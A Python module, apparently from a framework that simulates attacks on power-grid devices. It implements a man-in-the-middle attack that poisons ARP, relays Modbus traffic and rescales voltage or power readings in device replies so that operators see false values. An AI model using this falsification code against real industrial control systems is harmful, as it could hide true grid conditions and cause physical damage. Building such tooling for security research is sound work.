"""Alter a Modbus device's readings in flight."""

import struct
from typing import Literal

from pydantic import Field

from attacks.effects import misled
from attacks.frames import modbus_function, segment, with_payload
from attacks.interception import PoisonInterval, intercept
from attacks.interface import Attack, Device, Effect, Foothold, Observations
from powergrid.device_map import DeviceMap

_REGISTERS_AT, _READ_INPUT_REGISTERS = 9, 4


class Tamper(Attack):
    """Poison ARP, relay both ways, and scale one quantity in every reply."""

    label = "mitm"
    technique = "T0830"
    is_local = True

    quantity: Literal["voltage_pu", "power_kw"] = "voltage_pu"
    scale: float = Field(0.92, ge=0, le=3, description="What the quantity is multiplied by.")
    poison_interval: PoisonInterval = 1.5

    @staticmethod
    def can_target(device: Device) -> bool:
        return device.protocol == "modbus"

    async def run(self, foothold: Foothold) -> None:
        maps = {(each.ip, foothold.port(each)): foothold.points(each) for each in foothold.victims}

        def falsify(reply: bytes, points: DeviceMap) -> bytes:
            layout = struct.Struct(f">{points.register_count}H")
            end = _REGISTERS_AT + layout.size
            if len(reply) < end or modbus_function(reply) != _READ_INPUT_REGISTERS:
                return reply
            true = points.from_registers(layout.unpack_from(reply, _REGISTERS_AT))
            false = true._replace(**{self.quantity: getattr(true, self.quantity) * self.scale})
            return reply[:_REGISTERS_AT] + layout.pack(*points.to_registers(false)) + reply[end:]

        def forward(frame: bytes) -> None:
            found, altered = segment(frame), frame
            if found and (points := maps.get((found.source, found.source_port))):
                false = falsify(found.payload, points)
                altered = frame if false == found.payload else with_payload(frame, false)
            foothold.send(altered, relayed=altered == frame)

        await intercept(foothold, self.poison_interval, forward)

    def effect(self, seen: Observations) -> Effect:
        return misled(seen, self.quantity)
